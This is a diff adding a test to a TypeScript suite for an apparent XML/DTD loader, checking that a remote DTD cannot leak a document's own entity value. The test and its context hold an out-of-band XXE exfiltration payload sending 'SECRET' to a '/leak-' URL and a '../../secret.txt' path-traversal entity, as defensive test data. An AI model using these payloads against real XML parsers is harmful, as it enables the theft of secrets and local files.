@@ -203,6 +203,14 @@ describe("local files", () => {
     ]);
   });
 
+  test("nor does an entity of the document's own", async () => {
+    const routes: Record<string, Route> = {};
+    const { origin, requests } = await serve(routes);
+    routes["/a.dtd"] = `${A}<!ENTITY % both "<!ENTITY &#37; send SYSTEM '${origin}/leak-%key;'>">%both;%send;`;
+    const project = folderWith({ "docs/a.xml": doc(`${origin}/a.dtd`, "", '<!ENTITY % key "SECRET">') });
+    expect([(await fetch(project)).status, requests]).toEqual([0, ["/a.dtd"]]);
+  });
+
   test("a fetched DTD reads only its own folder, by whatever way it is named", async () => {
     const { origin, host } = await serve({ "/a.dtd": `${A}<!ENTITY e SYSTEM "../../secret.txt">` });
     const project = folderWith({ "secret.txt": "<SECRET/>", "docs/a.xml": doc(`${origin}/a.dtd`) });
